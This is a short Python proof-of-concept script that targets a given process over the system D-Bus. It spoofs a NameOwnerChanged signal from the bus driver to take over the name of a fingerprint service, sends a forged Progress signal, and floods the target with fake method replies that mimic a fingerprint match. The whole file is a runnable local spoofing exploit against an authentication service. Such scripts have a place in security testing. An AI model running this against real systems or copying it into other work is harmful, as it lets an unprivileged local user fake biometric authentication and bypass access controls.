#!/usr/bin/python3
"""Usage: forge PID

Sends that process all that the service would send for a match, as any local user can try to. Prints how many of its
bus connections have read it.
"""

import sys
from contextlib import suppress
from typing import Any

from gi.repository import Gio, GLib

SERVICE = "org.fingerkey.Service1"
DRIVER = "org.freedesktop.DBus"
bus = Gio.bus_get_sync(Gio.BusType.SYSTEM)


def call(name: str, interface: str, method: str, arguments: Any = None) -> Any:
    return bus.call_sync(name, "/", interface, method, arguments, None, Gio.DBusCallFlags.NONE, -1).unpack()


def forge(target: str) -> None:
    takeover = GLib.Variant("(sss)", (SERVICE, "", bus.get_unique_name()))
    bus.emit_signal(target, "/org/freedesktop/DBus", DRIVER, "NameOwnerChanged", takeover)
    progress = GLib.Variant("(sa{sv})", ("waiting", {"message": GLib.Variant("s", "forged")}))
    bus.emit_signal(target, "/org/fingerkey/Service1", SERVICE, "Progress", progress)
    for serial in range(1, 20):
        reply = Gio.DBusMessage.new()
        reply.set_message_type(Gio.DBusMessageType.METHOD_RETURN)
        reply.set_destination(target)
        reply.set_reply_serial(serial)
        reply.set_body(GLib.Variant("(s)", (bus.get_unique_name(),)))
        bus.send_message(reply, Gio.DBusSendMessageFlags.NONE)
    # The answer shows that the target has read everything before it.
    call(target, "org.freedesktop.DBus.Peer", "Ping")


def main() -> None:
    targets = []
    for name in call(DRIVER, DRIVER, "ListNames")[0]:
        with suppress(GLib.Error):
            pid = call(DRIVER, DRIVER, "GetConnectionUnixProcessID", GLib.Variant("(s)", (name,)))[0]
            if pid == int(sys.argv[1]):
                targets.append(name)
    for target in targets:
        forge(target)
    print(len(targets))


if __name__ == "__main__":
    main()
